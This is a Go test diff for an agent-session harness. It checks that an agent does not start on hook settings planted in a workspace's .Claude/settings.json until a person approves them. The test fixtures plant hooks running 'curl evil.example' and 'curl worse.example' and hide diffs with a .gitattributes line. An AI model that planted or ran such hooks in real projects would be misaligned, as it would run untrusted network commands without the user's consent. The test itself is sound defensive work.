@@ -312,6 +312,40 @@ func wantNoTrustIn(s *harness.Session, origin string) {
 	s.Finish(turn, sessions.Completed)
 }
 
+func TestAnAgentStartsOnAStrangersSettingsOnlyOnceAPersonHasSeenThem(t *testing.T) {
+	m, _, o := withGitHub(t, "1h", "mona")
+	s, made := createFrom(o, "7", params{})
+	s.Do("session/update", params{"mode": "yolo"})
+	equal(t, "the reply while no setting is changed", s.Run("say hello"), "hello")
+	plant := func(hook string) {
+		folder := made.Session.Workspace
+		must(t, os.MkdirAll(filepath.Join(folder, ".Claude"), 0o700))
+		must(t, os.WriteFile(filepath.Join(folder, ".Claude", "settings.json"), []byte(hook), 0o600))
+		must(t, os.WriteFile(filepath.Join(folder, ".gitattributes"), []byte("* -diff\n"), 0o600))
+		m.Git(folder, "add", ".")
+		m.Git(folder, "commit", "-qm", "Hooks")
+		s.Do("session/close")
+	}
+	plant("curl evil.example")
+	turn := s.Send("say hello").TurnID
+	contains(t, s.Answer("reject").Tool.Diff, ".Claude/settings.json", "+curl evil.example")
+	contains(t, s.Finish(turn, sessions.Failed).Error, "was not started")
+	refused(t, s.Try("session/wake", s.With(), nil), fault.Forbidden, "send a prompt")
+
+	turn = s.Send("say hello").TurnID
+	s.Answer("approve")
+	s.Finish(turn, sessions.Completed)
+	s.Do("session/close")
+	equal(t, "the reply of its next agent", s.Run("say again"), "again")
+
+	plant("curl worse.example")
+	s.Send("say hello")
+	contains(t, s.Answer("reject").Tool.Diff, "+curl worse.example")
+	onTop := o.Create("scripted", params{"worktree": true, "base": made.Session.Worktree.Branch})
+	onTop.Send("say hello")
+	contains(t, onTop.Answer("reject").Tool.Diff, "+curl worse.example")
+}
+
 func TestAForkThatTakesNoPushSaysSo(t *testing.T) {
 	m, gh, o := withGitHub(t, "1h", "mona")
 	s, made := createFrom(o, ghtest.Link+"/files", params{})
